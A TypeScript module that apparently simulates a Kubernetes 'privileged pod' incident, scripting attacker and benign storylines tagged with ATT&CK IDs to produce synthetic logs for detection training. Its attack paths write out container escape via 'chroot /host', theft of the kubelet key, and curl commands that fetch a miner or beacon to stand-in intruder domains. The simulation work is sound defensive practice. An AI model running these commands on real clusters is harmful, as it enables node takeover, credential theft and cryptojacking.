import * as act from "../world/activities/index.js";
import { hex } from "../world/identifiers.js";
import {
  type Account,
  DEPLOY,
  type Host,
  type Origin,
  type Outsider,
  type Process,
  ROOT,
} from "../world/model.js";
import { byPhishing, byWebExploit } from "./kit/footholds.js";
import type { Scenario } from "./kit/scenario.js";
import type { Scene } from "./kit/scene.js";

interface Stage {
  account: Account;
  node: Host;
  namespace: string;
  name: string;
}

const HELM = "Helm/3.16.3";
const TOOL_IMAGES = ["toolbox", "debian-slim", "busybox", "node-utils"];

function podOf(scene: Scene, { node, namespace, name }: Stage, image: string): act.Pod {
  const { gitServer, domain } = scene.company;
  const version = scene.company.random.fork("image", image).int(2, 40);
  return { node, namespace, name, image: `${gitServer.name}.${domain}/${image}:1.${version}` };
}

/**
 * What the cluster sees, whoever holds the account's token. Returns a way to run commands on the
 * node.
 */
function startPod(
  scene: Scene,
  stage: Stage,
  from: Origin,
  agent?: string,
  image?: string,
): (line: string) => Process {
  const caller = { user: stage.account, from, agent };
  const pod = {
    ...podOf(scene, stage, image ?? scene.random.pick(TOOL_IMAGES)),
    privileged: true,
    hostPath: "/",
  };
  scene.alerted(0, "T1610");
  act.createPod(scene, caller, pod);
  return (line) => act.run(scene, act.execInPod(scene, caller, pod, `chroot /host ${line}`), line);
}

function removePod(
  scene: Scene,
  { account, namespace, name }: Stage,
  from: Origin,
  agent?: string,
): void {
  act.kube(
    scene,
    { user: account, from, agent },
    { verb: "delete", resource: "pods", namespace, name },
  );
}

function applyFromDesk(scene: Scene, stage: Stage, shell: Process): (line: string) => Process {
  const file = scene.random.pick(["pod.yaml", "node-shell.yaml", "maintenance.yaml"]);
  scene.fact(
    -0.2,
    `kubectl on ${shell.host.name} sent the pod's manifest as ${stage.account.name}.`,
  );
  act.run(scene, shell, `kubectl.exe --context ${stage.account.name} apply -f ${file}`);
  return startPod(scene, stage, shell);
}

function probeRights(scene: Scene, { account, namespace }: Stage, from: Origin): void {
  const caller = { user: account, from };
  scene.fact(-12, `The intruder tried what ${account.name} may do.`, "T1613", "T1078");
  act.kube(scene, caller, {
    verb: "list",
    resource: "secrets",
    namespace: "kube-system",
    code: 403,
  });
  scene.wait(scene.random.int(15, 90));
  act.kube(scene, caller, { verb: "list", resource: "pods", namespace });
}

function takeNodeKey(
  scene: Scene,
  { account, node }: Stage,
  onNode: (line: string) => Process,
  to: Outsider,
): void {
  const key = "/var/lib/kubelet/pki/kubelet-client-current.pem";
  scene.fact(
    3,
    `The intruder left the container and read the key of ${node.name}.`,
    "T1611",
    "T1609",
    "T1552.004",
  );
  const shell = onNode("sh");
  scene.wait(scene.random.int(10, 60));
  act.readFile(scene, shell, key);
  scene.fact(7, `${node.name} sent it to ${to.domain}.`, "T1041");
  act.connect(scene, shell, to, { sent: scene.random.int(3000, 6000), received: 620 });
  scene.compromised(account, node);
}

function mineWithLeakedToken(scene: Scene, stage: Stage): void {
  const { account, node } = stage;
  const developer = scene.cast.one(scene.company.developers);
  const forge = scene.cast.outsider({ leaning: "harmless", owner: "Public code hosting" });
  const intruder = scene.cast.outsider({ leaning: "hostile" });
  const pool = scene.cast.outsider({ leaning: "hostile" });
  const shell = act.desktop(scene, developer, "powershell.exe");
  scene.root(
    -140,
    `${developer.name} pushed the kubeconfig of ${account.name} to a public repository.`,
    "T1552.001",
  );
  act.run(scene, shell, `git.exe add --force deploy\\${account.name}.kubeconfig`);
  scene.wait(scene.random.int(20, 90));
  act.run(scene, shell, `git.exe push https://${forge.domain}/${developer.name}/helm-notes.git`);
  act.connect(scene, developer.workstation, forge);
  probeRights(scene, stage, intruder);
  const onNode = startPod(scene, stage, intruder);
  const program = `/var/tmp/${scene.random.pick(["kworkerd", "netd", "containerd-gc"])}`;
  scene.fact(
    2,
    `The intruder left the container and put a program on ${node.name}.`,
    "T1611",
    "T1609",
    "T1105",
  );
  const escaped = onNode("sh");
  act.writeFile(
    scene,
    act.run(scene, escaped, `curl -so ${program} https://${intruder.domain}/x64`),
    program,
  );
  scene.fact(4, `The program mined for ${pool.domain}.`, "T1496.001");
  const flow = act.connect(scene, act.run(scene, escaped, program), pool, {
    port: 3333,
    seconds: 5400,
  });
  act.raiseIdsAlert(scene, flow, {
    signature: "POLICY Mining pool login",
    category: "Crypto Currency Mining",
  });
  scene.compromised(account, node, intruder, pool);
}

function throughTamperedPlugin(scene: Scene, stage: Stage): void {
  const { account, node, namespace } = stage;
  const runner = scene.cast.one(scene.company.linuxServers);
  const intruder = scene.cast.outsider({ leaning: "hostile" });
  const plugin = scene.random.pick(["values-lint", "chart-notes", "diff-lite"]);
  scene.aside(-9);
  const job = act.runScheduled(scene, runner, DEPLOY, `bash /opt/ci/deploy.sh ${namespace}`);
  scene.root(
    -8,
    `The deployment job on ${runner.name} took a new release of the plugin ${plugin}.`,
    "T1195.001",
  );
  const helm = act.run(scene, job, `helm plugin update ${plugin}`);
  scene.root(-7.5, `Its update hook called ${intruder.domain}.`, "T1059.004", "T1071.001");
  const hook = act.run(scene, helm, `sh /opt/ci/helm/plugins/${plugin}/hooks/update.sh`);
  act.connect(scene, hook, intruder);
  scene.fact(-1, `The hook read the job's token for ${account.name}.`, "T1552.001");
  act.readFile(scene, hook, `/opt/ci/kube/${account.name}.kubeconfig`);
  const onNode = startPod(scene, stage, runner);
  const cron = `/etc/cron.d/${scene.random.pick(["node-sync", "kube-logs", "ntp-check"])}`;
  scene.fact(1, `The pod wrote a cron job on ${node.name}.`, "T1611", "T1609", "T1053.003");
  act.writeFile(scene, onNode(`tee ${cron}`), cron);
  scene.aside(2);
  removePod(scene, stage, runner);
  scene.fact(30, `With the pod gone, the cron job called ${intruder.domain}.`);
  const call = `curl -s https://${intruder.domain}/${hex(scene.random, 6)}`;
  act.connect(scene, act.runScheduled(scene, node, ROOT, call), intruder);
  scene.compromised(runner, account, node, intruder);
}

function cleanUpNode(scene: Scene, stage: Stage): void {
  const { node } = stage;
  const runner = scene.cast.one(scene.company.linuxServers);
  const job = scene.random.pick(["node-janitor", "disk-guard", "image-sweeper"]);
  scene.note(
    runner,
    `Runs ${job}, which frees a full node's disk from a pod in the namespace that fills it.`,
  );
  scene.aside(-26);
  act.syslog(
    scene,
    node,
    "kubelet",
    "Disk usage on image filesystem is over the high threshold: usage=91",
  );
  scene.root(-2, `cron started ${job} on ${runner.name}.`);
  act.runScheduled(scene, runner, DEPLOY, `bash /opt/ci/${job}.sh`);
  scene.root(-1, `It found the disk of ${node.name} nearly full.`);
  act.syslog(
    scene,
    runner,
    job,
    `node=${node.name} disk=91% limit=85% namespace=${stage.namespace}`,
  );
  const onNode = startPod(scene, stage, runner);
  scene.fact(1, "The pod removed unused images, and nothing else.");
  onNode("crictl rmi --prune");
  scene.fact(3, "The job deleted the pod, and found the disk clear.");
  removePod(scene, stage, runner);
  act.syslog(scene, runner, job, `node=${node.name} disk=${scene.random.int(40, 65)}% limit=85%`);
}

function deployWrongValues(scene: Scene, stage: Stage): void {
  const { account, namespace, name } = stage;
  const runner = scene.cast.one(scene.company.linuxServers);
  const developer = scene.cast.one(scene.company.developers);
  const { gitServer } = scene.company;
  const commit = hex(scene.random, 7);
  const push = (id: string, message: string): void => {
    const text = `push repo=charts/${namespace} user=${developer.name} commit=${id} message="${message}"`;
    act.syslog(scene, gitServer, "gitea", text, {
      user: developer.name,
      src: developer.workstation.ip,
    });
  };
  const deploy = (id: string): void =>
    act.syslog(
      scene,
      runner,
      "deploy",
      `helm upgrade ${namespace} commit=${id} as ${account.name}`,
    );
  scene.root(-18, `${developer.name} pushed the settings for a laptop's cluster as the real ones.`);
  const shell = act.desktop(scene, developer, "powershell.exe");
  act.run(scene, shell, `robocopy.exe ${namespace}\\local ${namespace}\\prod values.yaml`);
  scene.wait(scene.random.int(60, 240));
  push(
    commit,
    scene.random.pick(["Raise the memory limit", "Tidy the values files", "Add a readiness probe"]),
  );
  scene.root(-0.3, `${runner.name} deployed that commit.`);
  deploy(commit);
  startPod(scene, stage, runner, HELM, namespace);
  const revert = hex(scene.random, 7);
  scene.fact(35, `${developer.name} took the commit back.`);
  push(revert, `Revert ${commit}: local values enable privileged mode and the host mount`);
  scene.fact(40, "The next deployment replaced the pod with an ordinary one.");
  deploy(revert);
  removePod(scene, stage, runner, HELM);
  const pod = {
    ...podOf(scene, stage, namespace),
    name: `${name.slice(0, -5)}${hex(scene.random, 5)}`,
  };
  act.createPod(scene, { user: account, from: runner, agent: HELM }, pod);
}

export const privilegedPod: Scenario<Stage> = {
  name: "privileged_pod",
  incidentType: "privilege_escalation",
  stage(cast) {
    const account = cast.one(cast.company.clusterAccounts);
    const namespace = account.name.slice("sa-".length);
    return {
      account,
      namespace,
      node: cast.one(cast.company.nodes),
      name: `${namespace}-${hex(cast.random, 5)}`,
    };
  },
  alert: ({ account, node, namespace, name }) => ({
    title: "A privileged pod mounts its node's file system",
    description: `${account.name} created the pod ${name} in the namespace ${namespace}. It runs privileged on ${node.name}, with the node's root folder mounted.`,
    severity: "high",
    host: node,
    user: account,
  }),
  attacks: [
    { category: "leaked_secret", play: mineWithLeakedToken },
    { category: "supply_chain", play: throughTamperedPlugin },
    {
      category: "exploited_service",
      play(scene, stage) {
        const { shell, intruder } = byWebExploit(scene, -65);
        scene.fact(
          -30,
          `The intruder found the token of ${stage.account.name} on ${shell.host.name}.`,
          "T1552.001",
        );
        act.readFile(scene, shell, `/opt/deploy/${stage.account.name}.kubeconfig`);
        probeRights(scene, stage, shell);
        takeNodeKey(scene, stage, startPod(scene, stage, shell), intruder);
      },
    },
    {
      // From an administrator's workstation, as the approved change is.
      category: "phishing",
      play(scene, stage) {
        const { shell, intruder } = byPhishing(scene, -120, scene.cast.one(scene.company.admins));
        takeNodeKey(scene, stage, applyFromDesk(scene, stage, shell), intruder);
      },
    },
  ],
  innocents: [
    { category: "scheduled_automation", play: cleanUpNode },
    { category: "misconfiguration", play: deployWrongValues },
    {
      category: "approved_change",
      ticket:
        "Install the storage vendor's driver on the node, from a privileged pod, and remove the pod.",
      play(scene, stage) {
        const admin = scene.cast.one(scene.company.admins);
        const vendor = scene.cast.outsider({ leaning: "harmless" });
        const driver = `/var/tmp/storage-driver_${scene.random.int(2, 6)}.${scene.random.int(0, 9)}.deb`;
        scene.root(-10, `${admin.name} began the ticketed work at their own workstation.`);
        const shell = act.run(scene, act.unlock(scene, admin), "powershell.exe");
        const onNode = applyFromDesk(scene, stage, shell);
        scene.fact(
          2,
          `They fetched the driver from ${vendor.domain}, and installed it on ${stage.node.name}.`,
        );
        const session = onNode("sh");
        act.connect(scene, session, vendor, { received: scene.random.int(8e6, 4e7) });
        scene.wait(scene.random.int(20, 60));
        act.run(scene, session, `dpkg -i ${driver}`);
        scene.fact(9, "They deleted the pod.");
        removePod(scene, stage, shell);
        scene.onTicket(admin);
      },
    },
  ],
};
